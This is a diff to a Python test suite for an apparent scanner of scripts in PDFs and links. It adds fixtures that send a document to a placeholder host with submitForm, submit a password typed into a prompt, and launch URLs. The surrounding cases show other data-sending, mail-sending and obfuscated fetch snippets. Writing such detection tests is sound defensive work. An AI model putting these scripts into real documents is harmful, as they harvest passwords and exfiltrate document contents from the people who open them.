@@ -44,6 +44,7 @@ def with_link(address):
         ),
         ("script.sends-data", f"getURL({SERVER} + this.path)"),
         ("script.sends-data", "Net.HTTP.request({cURL: 'https://example.com/', oRequest: getPageNthWord(0, 0)})"),
+        ("script.sends-data", "submitForm({cURL: 'https://example.com/', cSubmitAs: 'PDF'})"),
         ("script.sends-mail", "if (app.viewerVersion > 5) mailDoc(false, 'a@example.com')"),
         ("script.sends-mail", "({get a() { app.mailMsg({cTo: 'a@example.com'}) }}).a"),
         ("script.unknown-target", "app.launchURL(app.language + '/a')"),
@@ -88,6 +89,10 @@ def test_a_button_that_a_script_sets_up_is_still_a_button():
 def test_a_click_does_not_excuse_sending_the_answer_to_a_box_that_came_up_by_itself():
     data = on_click(f"app.launchURL({SERVER} + typed)", "var typed = app.response('Your password')")
     assert "script.sends-password" in ids(scan(data))
+
+
+def test_a_button_that_asks_for_a_password_and_sends_it_is_odd():
+    assert "script.unusual-call" in ids(scan(on_click(f"submitForm({SERVER} + app.response('Your password'))")))
 
 
 def test_a_target_that_is_not_known_is_a_finding_on_a_click_too():
@@ -147,7 +152,7 @@ def test_the_links_of_a_printed_page_are_clean(script):
             "eval(atob('MQ=='))",
         ),
         *("self['loc'+'ation']=u", "var {[k]: f} = window; f(u)", "%66etch(u)", "import(u)", "'<h1>Sign in</h1>'"),
-        *("$('body').html('<img src=a onerror=b>')", "fetch(u) @"),
+        *("$('body').html('<img src=a onerror=b>')", "fetch(u) @", "app.launchURL(u)"),
     ],
 )
 def test_a_link_whose_script_reaches_out_is_flagged(script):
